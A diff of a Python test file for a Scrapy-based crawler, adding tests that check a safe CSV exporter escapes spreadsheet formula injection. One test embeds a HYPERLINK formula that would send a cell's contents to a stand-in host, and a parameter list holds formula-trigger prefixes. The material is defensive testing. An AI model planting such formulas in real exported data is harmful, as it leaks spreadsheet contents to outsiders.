@@ -1,17 +1,19 @@
 """The recipes with tasks, and tasks that account for every URL."""
 
+import csv
+import io
 import json
 import os
 import signal
 
 import pytest
 
-from scrapy_visitstate import Scope, Task, TaskSpider
+from scrapy_visitstate import SafeCsvItemExporter, Scope, Task, TaskSpider
 from tests.disk.job import LIGHT, QuickCommits, die, wait_for_commit
 from tests.jobs.recipes import code_of, module_of
 from tests.shared.cluster import Cluster, SharedCommand
 from tests.support.behaviours import doing, endless, page, redirect, respond, robots, status
-from tests.support.runner import on_both_http_clients
+from tests.support.runner import on_both_http_clients, slow_after
 from tests.support.settings import short_waits
 from tests.support.traffic import paths
 from tests.test_docs import ROOT
@@ -21,6 +23,36 @@ HTML = {"Content-Type": "text/html"}
 
 def feed_of(job):
     return [json.loads(line) for line in job.feed.read_bytes().splitlines()]
+
+
+def test_a_links_text_is_no_formula(web, job, tmp_path, monkeypatch):
+    formula = '=HYPERLINK("http://a.test/?"&A1, "Click")'
+    site = web.site(default=status(404))
+    site.routes["/"] = respond(f'<a href="@gone">{formula}</a>', headers=HTML)
+    spider = module_of(code_of("task-recipes.md"), tmp_path, monkeypatch).LinksSpider
+    table = tmp_path / "broken.csv"
+    feeds = {str(table): {"format": "csv"}, str(job.feed): {"format": "jsonlines"}}
+    job(spider=spider, arguments={"url": site.url()}, FEEDS=feeds)
+    [row], [item] = csv.DictReader(table.read_text().splitlines()), feed_of(job)
+    assert (row["link"], row["text"]) == ("'@gone", f"'{formula}")
+    assert (item["link"], item["text"]) == ("@gone", formula)
+
+
+@pytest.mark.parametrize(
+    ("value", "cell"),
+    [
+        *((text, f"'{text}") for text in ("=1", "+1", "-1", "@a", "\ta", "\ra", " \n=1")),
+        (b"=1", "'=1"),
+        (["=1", "2"], "'=1,2"),
+        (-1, "-1"),
+        ("a=1", "a=1"),
+        (None, ""),
+    ],
+)
+def test_the_cells_of_a_safe_csv(value, cell):
+    exporter = SafeCsvItemExporter(file := io.BytesIO())
+    exporter.export_item({"text": value})
+    assert list(csv.reader(io.StringIO(file.getvalue().decode(), newline=""))) == [["text"], [cell]]
 
 
 @on_both_http_clients
@@ -111,7 +143,7 @@ def test_the_scope_of_a_domain(web, crawl):
     assert (len(inside.visits), outside.visits) == (1, [])
 
 
-@pytest.mark.parametrize("is_shared", [False, True])
+@pytest.mark.parametrize("is_shared", slow_after(False, True))
 def test_a_task_recovers_with_its_site(web, job, command, crawl, request, capsys, is_shared):
     site = web.site()
     site.routes["/"] = doing(site.down, page(*(f"/{number}" for number in range(20))))
@@ -175,6 +207,7 @@ class DiesBeforeCommit:
         LocalFeed.append = append_and_die
 
 
+@pytest.mark.slow
 def test_each_row_has_one_result_through_three_kills(web, job, tmp_path, monkeypatch):
     about = [f"/about{number}" for number in range(8)]
     site, rows = web.site(default=page(*about, "/contact")), 200
